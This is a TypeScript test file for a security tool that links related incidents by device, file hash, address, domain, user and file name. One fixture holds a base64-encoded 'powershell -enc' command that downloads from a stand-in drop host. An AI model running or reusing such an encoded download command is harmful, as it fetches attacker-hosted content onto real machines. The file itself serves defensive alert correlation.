import { expect, test } from "vitest";
import { severityOfScore } from "@/lib/model/incidents/incident";
import { DAY } from "@/lib/model/time/time";
import { readReport } from "@/lib/upstream/incidents/read-incident";
import { evidenceOf, type Inventory } from "./evidence";
import { areLinked, reasonFor, rolesOf } from "./link-rule";
import { observe } from "./observations";
import { reasonText } from "./reason-text";

const [one, two] = [
  { id: "d1", hostName: "WS-1" },
  { id: "d2", hostName: "WS-2" },
];
const inventory: Inventory = {
  byId: new Map([one, two].map((device) => [device.id, device])),
  byName: new Map([["WS-1", one]]),
  byAddress: new Map([["198.51.100.1", [one]]]),
  domains: ["corp.example"],
  isAbsent: false,
};
const md5 = "9e107d9d372bb6826bd81d3542a419d6";
const powershell = "C:\\Windows\\System32\\WindowsPowerShell\\v1.0\\powershell.exe";
const encoded = Buffer.from("iwr http://drop.example/a", "utf16le").toString("base64");

interface Given {
  on?: string;
  at?: number;
  score?: number;
  user?: string;
  description?: string;
  [detail: string]: unknown;
}

function evidence({ on, user, description, blocked, ...rest }: Given) {
  const threatDetails = { ...rest, at: undefined, score: undefined };
  const actionPerformed = blocked && { command: "blockAddress", parameters: { address: blocked } };
  const entities = on
    ? { [on]: { type: "endpoint" } }
    : { fb: { type: "firebox", name: "Edge", actionPerformed } };
  const raw = { entities, user, description, threatDetails };
  return evidenceOf(observe(readReport({ account: "a", id: "i" }, raw)), inventory);
}

function reasons(a: Given, b: Given, { ordinary = "", shared = "" } = {}) {
  const history = { ordinary: new Set([ordinary]), shared: new Set([shared]) };
  const sightings = (id: string, given: Given) => {
    const found = evidence(given);
    const roles = rolesOf(severityOfScore(given.score ?? 8), found, history);
    return found.clues.flatMap((clue) => {
      const role = roles.get(clue.key);
      return role ? { ...clue, id, role, at: given.at ?? 0 } : [];
    });
  };
  const links = sightings("a", a).flatMap((own) =>
    sightings("b", b).flatMap((other) => (areLinked(own, other) ? reasonFor(own, other) : [])),
  );
  return [...new Set(links.map(reasonText))];
}

test.each<[Given, Given, string]>([
  [{ on: "d1" }, { on: "d1", at: DAY }, "Same device WS-1"],
  [{ on: "d1" }, { on: "d1", score: 4 }, "Same device WS-1"],
  [{ on: "d1" }, { srcAddr: "198.51.100.1" }, "Same device WS-1"],
  [{ on: "d1" }, { on: "d2", description: "From WS-1." }, "Same device WS-1, named in text"],
  [{ md5, score: 4 }, { md5: md5.toUpperCase(), at: 7 * DAY, score: 4 }, `Same file hash ${md5}`],
  [{ md5, path: "C:\\Temp\\powershell.exe" }, { md5 }, `Same file hash ${md5}`],
  [{ md5, path: "C:\\Windows\\System32\\zq.exe" }, { md5 }, `Same file hash ${md5}`],
  [{ md5, parentPath: powershell }, { md5 }, `Same file hash ${md5}`],
  [
    { dstAddr: "2001:DB8:0::9" },
    { remote: "[2001:db8::9]:443" },
    "Same outside address 2001:db8::9",
  ],
  [{ dstAddr: "203.0.113.9" }, { url: "http://3405803785/" }, "Same outside address 203.0.113.9"],
  [
    { domain: "Drop.Example." },
    { url: "hxxps://www.drop[.]example:8443/" },
    "Same domain drop.example",
  ],
  [
    { domain: "drop.example" },
    { commandLine: `powershell -enc ${encoded}` },
    "Same domain drop.example, named in text",
  ],
  [{ user: "CORP\\ana" }, { user: "Ana@corp.example" }, "Same user CORP\\ana"],
  [{ user: "CORP\\ana" }, { user: "ana@corp.acme.example" }, "Same user CORP\\ana"],
  [{ user: "CORP\\ana" }, { userName: "ana", userDomain: "CORP" }, "Same user CORP\\ana"],
  [
    { path: "C:\\a b\\Pay 0412.docx" },
    { url: "http://x.test/pay%200412.docx?a" },
    "Same file name Pay 0412.docx",
  ],
  [
    { path: "TEMP|\\inv_0412.exe" },
    { commandLine: "cmd /c INV_0412.EXE" },
    "Same file name inv_0412.exe",
  ],
])("%j and %j are linked: %s", (a, b, expected) => {
  expect(reasons(a, b)).toEqual([expected]);
});

test.each<[string, Given, Given?]>([
  ["a device after 24 hours", { on: "d1" }, { on: "d1", at: DAY + 1 }],
  ["a hash after 7 days", { md5 }, { md5, at: 7 * DAY + 1 }],
  ["a low incident", { on: "d1", md5 }, { on: "d1", md5, score: 3 }],
  [
    "all but a hash between medium incidents",
    { on: "d1", user: "ana", dstAddr: "203.0.113.9", score: 6 },
  ],
  ["an appliance", {}],
  [
    "a device that both only mention",
    { description: "It read \\\\WS-1\\share" },
    { description: "From WS-1" },
  ],
  ["SYSTEM", { user: "NT AUTHORITY\\SYSTEM" }],
  ["a machine's account", { user: "CORP\\WS-9$" }],
  ["a namesake in another domain", { user: "CORP\\ana" }, { user: "OTHER\\ana" }],
  [
    "a namesake whose domain is given apart",
    { user: "CORP\\ana" },
    { userName: "ana", userDomain: "OTHER" },
  ],
  ["domains that begin alike", { user: "ana@ad.corp.example" }, { user: "ana@ad.other.example" }],
  ["PowerShell", { md5, path: powershell }],
  ["a program under a folder token", { md5, path: "3|SYSTEM|\\rundll32.exe" }],
  ["Word", { md5, path: "C:\\Program Files (x86)\\Microsoft Office\\root\\Office16\\WINWORD.EXE" }],
  ["a common file name", { path: "C:\\Temp\\Setup_x64 (2).exe" }],
  ["a common name with a decoy extension", { path: "C:\\Temp\\invoice.pdf.exe" }],
  ["a private address", { dstAddr: "10.0.0.7" }],
  ["the account's own domain", { url: "https://portal.corp.example/" }],
  [
    "code that looks like a domain or an address",
    { commandLine: "New-Object System.Net.WebClient Version=4.0.0.0" },
  ],
])("%s links nothing", (_name, a, b = a) => {
  expect(reasons(a, b)).toEqual([]);
});

test("an ordinary hash links nothing, and keeps a medium incident from linking at all", () => {
  const history = { ordinary: `hash ${md5}` };
  expect(reasons({ on: "d1", md5 }, { on: "d1", md5 }, history)).toEqual(["Same device WS-1"]);
  expect(reasons({ on: "d1" }, { on: "d1", md5, score: 6 }, history)).toEqual([]);
});

test("a medium incident of PowerShell links, however often PowerShell is seen", () => {
  const script = { on: "d1", md5, path: powershell, score: 5 };
  expect(reasons({ on: "d1" }, script, { ordinary: `hash ${md5}` })).toEqual(["Same device WS-1"]);
});

test("blocked attempts from outside link with an incident on the server, and not by it", () => {
  const attempt = (srcAddr: string) => ({
    ...{ srcAddr, srcPort: 50_000, dstAddr: "198.51.100.1", dstPort: 443 },
    blocked: srcAddr,
  });
  expect(reasons(attempt("203.0.113.8"), attempt("203.0.113.9"))).toEqual([]);
  expect(reasons(attempt("203.0.113.8"), { on: "d1" })).toEqual(["Same device WS-1"]);
});

test("a shared device links only incidents of the same user, or of none", () => {
  const onShared = (a: string, b: string) =>
    reasons({ on: "d1", user: a }, { on: "d1", user: b }, { shared: "device d1" });
  expect(onShared("ana", "ben")).toEqual([]);
  expect(onShared("ana", "SYSTEM")).toEqual([]);
  expect(onShared("ana", "ana")).toEqual(["Same user ana"]);
  expect(onShared("", "SYSTEM")).toEqual(["Same device WS-1"]);
});

test("megabytes of hostile text give a bounded number of clues, and hide no other field", () => {
  const names = Array.from({ length: 50_000 }, (_, n) => `x${n}.example zq${n}.exe`).join(" ");
  const padding = Object.fromEntries(
    [".", "a.", ":", "\\", "%"].map((text, n) => [`script${n}`, text.repeat(400_000)]),
  );
  const { clues } = evidence({ commandLine: names, ...padding, md5 });
  expect(clues.length).toBeLessThanOrEqual(81);
  expect(clues.map(({ key }) => key)).toContain(`hash ${md5}`);
});
